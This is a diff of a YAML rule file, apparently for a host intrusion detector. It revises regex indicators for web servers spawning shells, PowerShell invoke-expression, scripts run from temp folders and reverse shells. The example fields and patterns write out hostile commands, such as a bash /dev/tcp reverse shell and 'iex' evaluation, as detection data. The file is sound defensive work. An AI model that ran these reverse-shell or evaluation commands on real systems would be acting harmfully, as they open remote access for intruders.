@@ -16,9 +16,9 @@ indicators:
     when:
       - {parent: 'w3wp|nginx|tomcat\d*|sqlservr|mysqld|mariadbd|umworkerprocess|redis-server', program: 'cmd|powershell|pwsh|(ba|da)?sh|whoami|net1?|certutil|curl|wget|id|nc'}
       # Web applications run converters and mailers through a shell. These commands are those of someone looking around.
-      - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*|postgres|gunicorn|uwsgi.*', program: 'cmd|(ba|da)?sh', command: &looks_around '(-c|/c|[;&|]) ?(\S*/)?(whoami|id|ls|dir|cat|type|pwd|ps|tasklist|uname -a|systeminfo|ipconfig|ifconfig|netstat|net1?|curl|wget|certutil|powershell|nc|ncat|chmod|base64|ssh|scp|sudo|crontab|find|python[0-9.]* -c|perl -e|(ba)?sh -i)($|[ ;&|])'}
+      - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*|postgres|gunicorn|uwsgi.*', program: 'cmd|(ba|da)?sh', line: &looks_around '[;|] (whoami|id|ls|dir|cat|type|pwd|ps|tasklist|uname -a|systeminfo|ipconfig|ifconfig|netstat|net1?|curl|wget|certutil|powershell|nc|ncat|chmod|base64|ssh|scp|sudo|crontab|find|python[0-9.]* -c|perl -e|(ba)?sh -i)($| )'}
       # A worker that was forked before auditing began is known only by its account.
-      - {user: '^(www-data|apache|nginx|33|48)$', program: '(ba|da)?sh', command: *looks_around, unless_parent: 'crond?|atd|su(do)?|runuser|systemd|(ba|da|z)?sh|php[0-9.]*'}
+      - {user: '^(www-data|apache|nginx|33|48)$', program: '(ba|da)?sh', line: *looks_around, unless_parent: 'crond?|atd|su(do)?|runuser|systemd|(ba|da|z)?sh|php[0-9.]*'}
       - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*', program: 'powershell|pwsh|whoami|net1?|certutil|nc|ncat'}
   - name: web_script_started_shell
     says: is a shell that a web application started
@@ -26,7 +26,7 @@ indicators:
     grade: medium
     example: {command: sh -c convert, parent: php-fpm8.2}
     when:
-      - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*|gunicorn|uwsgi.*', program: 'cmd|(ba|da)?sh', command: ' [-/]c '}
+      - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*|gunicorn|uwsgi.*', program: 'cmd|(ba|da)?sh', command: '^\S+ (\S+ )*[-/]c$'}
   - name: java_started_shell
     says: is a shell that Java started
     attack: T1190
@@ -70,7 +70,8 @@ indicators:
     grade: medium
     example: powershell -c "iex $x"
     when:
-      - command: ['powershell|pwsh', '\biex\b|invoke-expression']
+      - command: ['powershell|pwsh', &evaluates '\biex\b|invoke-expression']
+      - {under: 'powershell|pwsh', command: *evaluates}
   - name: powershell_hidden
     says: ran PowerShell in a hidden window
     attack: T1564.003
@@ -142,14 +143,16 @@ indicators:
     grade: medium
     example: powershell Import-Module C:\Users\Public\a.ps1
     when:
-      - command: '(\b(import-module|ipmo)|[{;] ?\.) (-name )?\S*(/(te?mp|public|downloads|desktop)/|env:te?mp)\S*\.(psm?1|dll)\b'
+      - command: '\b(import-module|ipmo) (-name )?\S*(/(te?mp|public|downloads|desktop)/|env:te?mp)\S*\.(psm?1|dll)\b'
+      - {command: '^run \S*(/(te?mp|public|downloads|desktop)/|env:te?mp)\S*\.psm?1$', raw: '[{;] ?\. '}
   - name: shell_reads_hidden_input
     says: fed a shell its commands from a file, the clipboard or the registry
     attack: T1059.003
     grade: medium
     example: cmd /r cmd < C:\Temp\a.txt
     when:
-      - command: '\bcmd ?< ?\S|\bpowershell( -\w+)* - ?<|\| ?(cmd|powershell( -\w+)* -)( |$)|%(comspec|\w+):~-?\d+,\d+%'
+      - command: '\bcmd ?< ?\S|\bpowershell( -\w+)* - ?<|\| ?(cmd|powershell( -\w+)* -)( |$)'
+      - raw: '%\w+:~-?\d+,\d+%'
   - name: shell_script_from_temp
     says: ran a shell script from a temporary folder
     attack: T1059
@@ -157,6 +160,7 @@ indicators:
     example: bash /tmp/a.sh
     when:
       - command: '\b(powershell|cmd|(ba|da)?sh|python[0-9.]*|perl)\b.*/(te?mp|public|shm|downloads)/\S*\.(ps1|bat|cmd|sh|py|pl)\b'
+      - command: '^(run|import-module|ipmo|source|\.) .*/(te?mp|public|shm|downloads)/\S*\.(ps1|bat|cmd|sh|py|pl)\b'
   - name: runs_from_writable_folder
     says: runs from a folder that any user can write to
     attack: T1204.002
@@ -193,25 +197,26 @@ indicators:
     blatant: true
     example: bash -i >& /dev/tcp/192.0.2.1/4444 0>&1
     when:
-      - command: '/dev/(tcp|udp)/.*(0>&1|<&)|sh -i\b.*/dev/(tcp|udp)|\b(nc(64)?|ncat|netcat)\b.* (-[a-z]*[ec]|--exec|--sh-exec) \S*(sh|cmd|powershell)\b|\bsocat\b.*\b(exec|system):|mkfifo.*\b(nc|openssl|telnet)\b|pty\.spawn|\bpowercat\b|/inet/(tcp|udp)/\d|exec \d+<> ?/dev/(tcp|udp)/.*\bread\b|\bztcp\b'
+      - command: '/dev/(tcp|udp)/.*(0>&1|<&)|sh -i\b.*/dev/(tcp|udp)|\b(nc(64)?|ncat|netcat)\b.* (-[a-z]*[ec]|--exec|--sh-exec) \S*(sh|cmd|powershell)\b|\bsocat\b.*\b(exec|system):|pty\.spawn|\bpowercat\b|/inet/(tcp|udp)/\d|\bztcp\b'
+      - line: 'mkfifo.*\b(nc|openssl|telnet)\b|exec \d+<> ?/dev/(tcp|udp)/.*(\bread\b|\b(ba|da|z)?sh( -i)? [<0])'
       - command: ['socket|fsockopen', 'dup2|\b(ba)?sh -i|subprocess\.call|open ?\(stdin|proc_open|io\.popen']
-      - command: ['sockets\.tcp(client|listener)', 'getstream']
-      - {parent: 'nc|ncat|netcat|socat', program: '(ba|da|z)?sh', command: '^\S+( -[il]+)*$'}
+      - line: ['sockets\.tcp(client|listener)', 'getstream']
+      - {parent: 'nc|ncat|netcat|socat', program: '(ba|da|z)?sh', line: '^\S+( -[il]+)*$'}
   - name: shell_handed_out
     says: is an interactive shell that a script, an editor or a pager started
     attack: T1059.004
     grade: medium
     example: {command: /bin/sh -i, parent: python3}
     when:
-      - {program: '(ba|da|z)?sh', command: '^\S+ -i$', parent: '(ba|da|z)?sh|python[0-9.]*|perl|ruby|php[0-9.]*|lua[0-9.]*'}
-      - {program: '(ba|da|z)?sh', command: '^\S+$', user: '^root$', parent: 'vim?|less|more|man|[gm]?awk|find|tar|zip|nmap|gdb|ed|python[0-9.]*|perl'}
+      - {program: '(ba|da|z)?sh', line: '^\S+ -i$', parent: '(ba|da|z)?sh|python[0-9.]*|perl|ruby|php[0-9.]*|lua[0-9.]*'}
+      - {program: '(ba|da|z)?sh', line: '^\S+$', user: '^root$', parent: 'vim?|less|more|man|[gm]?awk|find|tar|zip|nmap|gdb|ed|python[0-9.]*|perl'}
   - name: shell_fed_by_pipe
     says: is a shell with no script, as at the end of a pipe
     attack: T1059.004
     grade: weak
     example: {command: sh, parent: bash}
     when:
-      - {program: '(ba|da)?sh', command: '^\S+( -s\b.*| -)?$', parent: '(ba|da|z)?sh', raw: '.'}
+      - {program: '(ba|da)?sh', line: '^\S+( -s\b.*| -)?$', parent: '(ba|da|z)?sh', raw: '.'}
   - name: hidden_program
     says: is a program with a hidden name
     attack: T1564.001
